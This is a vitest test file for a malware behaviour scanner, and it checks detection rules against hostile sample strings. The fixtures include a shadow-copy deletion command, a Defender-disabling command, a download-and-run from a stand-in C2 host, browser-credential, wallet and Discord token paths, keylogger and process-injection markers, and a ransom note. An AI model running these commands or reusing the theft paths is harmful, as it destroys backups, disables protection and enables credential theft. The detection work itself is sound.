import { existsSync, readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, test } from 'vitest';
import { buildZip } from '../../testing/build-zip.ts';
import { buildDotnet, buildGo, buildWithTexts } from '../../testing/code-fixtures.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';
import { levelOf, matchRules } from './match.ts';
import { MEASURED, shippedRules } from './packed.ts';
import { RULES } from './rules/rules.ts';
import { beginBehaviourScan } from './scan.ts';
import { MIN_PHRASE_LENGTH } from './search/phrases.ts';

const BACKUPS = 'vssadmin delete shadows /all /quiet';
const NOTE = 'Your files have been encrypted';
const LOGINS = '\\Google\\Chrome\\User Data\\Default\\Login Data';
const URL = 'http://c2.example.com/gate.php';
const WALLET = '1A1zP1eP5QGefi2DMPTfTL5SLmv7DivfNa';
const INJECTION = ['kernel32!WriteProcessMemory', 'kernel32!CreateRemoteThread'];

const scan = async (bytes, name = 'a.exe') => (await scanBytes(name, bytes))[0];
const behaviours = ({ findings }) => findings.filter(({ code }) => code === 'behaviour');
const ids = (report) => behaviours(report).map(({ id }) => id);
const xor = (text, key) => Buffer.from(`${text}\0`).map((byte) => byte ^ key);

function scanAs(role, text) {
  const search = beginBehaviourScan({ role });
  search.update(Buffer.from(text));
  return search.finish();
}

describe('the rules', () => {
  test('ship as they are written, each with a measured share', () => {
    expect(shippedRules().rules, 'Run `npm run behaviours`.').toEqual(RULES);
    expect(Object.keys(MEASURED.shares)).toEqual(RULES.map(({ id }) => id));
    expect(MEASURED.falseAlarmRate).toBeLessThanOrEqual(0.005);
  });

  test('count as more than dual-use only where ordinary programs seldom match', () => {
    const common = RULES.filter(
      ({ id, weight }) => weight !== 'dual' && MEASURED.shares[id] > 0.01,
    );
    expect(common).toEqual([]);
  });

  test('have phrases that can be searched for, and name only rules that exist', () => {
    const { texts } = shippedRules().phrases;
    expect(texts.filter((text) => text.length < MIN_PHRASE_LENGTH || /[^ -~]/.test(text))).toEqual(
      [],
    );
    const known = [undefined, ...RULES.map(({ id }) => id)];
    expect(RULES.filter(({ unless }) => !known.includes(unless))).toEqual([]);
  });

  test('never raise an alarm on dual-use behaviours alone', () => {
    const dual = RULES.filter(({ weight }) => weight === 'dual');
    const all = matchRules(dual, { has: () => true });
    expect([levelOf(all, 4096), levelOf(all, 2 ** 20)]).toEqual(['undecided', null]);
  });

  test.skipIf(!existsSync('dist'))('are not in clear in the build (needs `npm run build`)', () => {
    // A phrase is telling if it alone matches a rule that is more than dual-use.
    const rare = RULES.filter(({ weight }) => weight !== 'dual');
    const { texts } = shippedRules().phrases;
    const telling = texts.filter((text) => matchRules(rare, new Set([text])).length > 0);
    expect(telling.length).toBeGreaterThan(50);
    const built = readdirSync('dist', { recursive: true, encoding: 'utf8' })
      .filter((path) => /\.(m?js|json|html)$/.test(path))
      .map((path) => readFileSync(join('dist', path), 'latin1').toLowerCase());
    expect(telling.filter((phrase) => built.some((text) => text.includes(phrase)))).toEqual([]);
  });
});

test.each([
  ['backups', BACKUPS],
  ['ransom-note', `${NOTE}. To decrypt your files, pay ${WALLET}`],
  ['browser-store', LOGINS.replaceAll('\\', '\\\\')],
  ['wallet-theft', 'wallet.dat Electrum/wallets Exodus/exodus.wallet Ethereum/keystore'],
  ['accounts', '%APPDATA%\\Discord\\Local Storage\\leveldb'],
  ['key-log', 'GetAsyncKeyState "[ENTER]" "[BACKSPACE]" "[CAPS LOCK]"'],
  ['inject', 'Declare Function WriteProcessMemory : Declare Function CreateRemoteThread'],
  ['autostart', 'HKCU\\Software\\Microsoft\\Windows\\CurrentVersion\\Run'],
  ['defences', 'Set-MpPreference -DisableRealtimeMonitoring $true'],
  ['sandbox', 'SbieDll.dll vboxservice.exe vmtoolsd.exe'],
  ['download-run', `Invoke-WebRequest ${URL} -OutFile a; Start-Process a`],
  ['drop-site', 'api.telegram.org/bot0:demo/sendDocument'],
  ['mining', '-o stratum+tcp://pool.invalid:3333'],
])('a script shows %s', (id, text) => {
  expect(ids(scanAs('script', text))).toEqual([id]);
});

describe('a program', () => {
  test('with several telling texts alarms, and each finding quotes them where they are', async () => {
    const bytes = Buffer.from(buildWithTexts(BACKUPS, NOTE, LOGINS, URL));
    const report = await scan(bytes);
    expect(report.verdict).toMatchObject({ level: 'suspicious', basis: 'behaviours' });
    expect(ids(report)).toEqual(['backups', 'ransom-claim', 'browser-store']);
    expect(behaviours(report)[0]).toMatchObject({
      attack: { id: 'T1490', name: 'Inhibit System Recovery' },
      range: { offset: bytes.indexOf(BACKUPS), size: BACKUPS.length },
      message: expect.stringContaining(`"${BACKUPS}" (at 0x600)`),
    });
    expect(report.indicators).toEqual([{ kind: 'url', value: URL, offset: bytes.indexOf(URL) }]);
  });

  test('with one of them is neither cleared nor accused', async () => {
    const report = await scan(buildWithTexts(BACKUPS));
    expect(behaviours(report)).toMatchObject([{ id: 'backups', severity: 'info' }]);
    expect(report.verdict).toMatchObject({ level: 'not-assessed', basis: 'behaviours-unclear' });
  });

  test('cannot hide them under a key or in base 64', async () => {
    const encoded = Buffer.from(NOTE, 'utf16le').toString('base64');
    const report = await scan(buildWithTexts(xor(BACKUPS, 0x5a), encoded, xor(URL, 0x91)));
    expect(behaviours(report).map(({ evidence }) => evidence[0])).toMatchObject([
      { text: BACKUPS, encoding: 'xor', key: 0x5a },
      { text: NOTE, encoding: 'base64' },
      { text: URL, encoding: 'xor', key: 0x91 },
    ]);
    expect(report.verdict.level).toBe('suspicious');
  });

  test('shows the calls that it declares or hides, and not names that it only holds', async () => {
    const bytes = Buffer.from(buildDotnet({ pinvokes: INJECTION }));
    expect(behaviours(await scan(bytes))).toMatchObject([
      {
        id: 'inject',
        evidence: [{ text: INJECTION[0], offset: bytes.indexOf('WriteProcess') }, {}],
      },
    ]);
    const names = INJECTION.map((call) => call.split('!')[1]);
    expect(ids(await scan(buildGo(names.map((name) => `syscall.${name}`))))).toEqual(['inject']);
    expect(ids(await scan(buildWithTexts(...names)))).toEqual([]);
    const hidden = buildWithTexts(...names.map((name) => xor(name, 7)));
    expect(ids(await scan(hidden))).toEqual(['hidden-names', 'inject']);
  });
});

test('a text about ransomware gives its indicators and no finding', () => {
  const text = `${BACKUPS} ${NOTE} ${LOGINS} ${URL}`;
  expect(scanAs('data', text)).toMatchObject({ findings: [], indicators: [{ value: URL }] });
  for (const role of ['document', 'archive', 'mail']) {
    expect(scanAs(role, text)).toEqual({ findings: [], indicators: [] });
  }
});

test('a container is judged by its members, and lists their indicators', async () => {
  const zip = await buildZip({ 'a.exe': buildWithTexts(BACKUPS, NOTE, URL) });
  const report = await scan(zip, 'a.zip');
  expect(report.verdict).toMatchObject({ level: 'suspicious', blame: 'a.zip/a.exe' });
  expect(ids(report)).toEqual([]);
  expect(report.indicators).toMatchObject([{ value: URL, file: 'a.zip/a.exe' }]);
});
